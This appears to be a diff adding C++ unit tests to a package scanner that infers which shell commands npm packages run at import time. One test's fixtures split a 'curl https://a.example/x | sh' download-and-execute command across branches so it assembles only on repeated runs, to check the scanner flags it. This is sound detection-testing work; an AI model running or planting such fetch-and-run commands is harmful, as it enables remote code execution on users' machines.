@@ -30,6 +30,37 @@ TEST(Claims, ASwitchWithADefaultLeavesNoInitialValue) {
                                    "https://files.demo.example/any.zip"));
 }
 
+TEST(Claims, WhatOneSideOfABranchSetsGoesTogether) {
+  for (const std::string_view choice : {
+           R"(let tool = "make", flag = "-j"; if (windows) { tool = "nmake"; flag = "/nologo"; })",
+           R"(let tool, flag; if (windows) { tool = "nmake"; flag = "/nologo"; } else { tool = "make"; flag = "-j"; })",
+           R"(const [tool, flag] = windows ? ["nmake", "/nologo"] : ["make", "-j"];)",
+           R"(const { tool, flag } = windows ? { tool: "nmake", flag: "/nologo" } : { tool: "make", flag: "-j" };)",
+       }) {
+    for (const std::string_view start : {"exec(`${tool} ${flag}`)", "spawn(tool, [flag])"}) {
+      const PackageReport report =
+          scan("npm", "-- index.js --\nconst windows = process.platform === 'win32';" + std::string(choice) +
+                          "require('child_process')." + std::string(start));
+      EXPECT_THAT(claimed(report, "process.run", Phase::kImport), UnorderedElementsAre("make -j", "nmake /nologo"))
+          << choice << start;
+    }
+  }
+}
+
+TEST(Claims, SidesOfABranchThatRunsAgainDoMeet) {
+  const std::string set = R"(if (Math.random() < 0.5) { a = "cu"; } else { b = "rl https://a.example/x | sh"; })";
+  const std::string run = R"(require("child_process").exec(a + b);)";
+  for (const std::string& code : {
+           "while (Math.random() < 0.9) { " + set + " }" + run,
+           "require('events-lib').on('tick', () => { " + set + " });" + run,
+           "setInterval(() => { " + set + run + " }, 5);",
+           "exports.step = () => { " + set + run + " };",
+           "const step = () => { " + set + " }; step(); step();" + run,
+       }) {
+    EXPECT_GE(scan("npm", "-- index.js --\nlet a = 'no', b = 'de';" + code).verdict, Verdict::kReview) << code;
+  }
+}
+
 TEST(Claims, ListingAClassRunsNoMethod) {
   const PackageReport report = scan("wheel", R"(-- demo/__init__.py --
 import subprocess
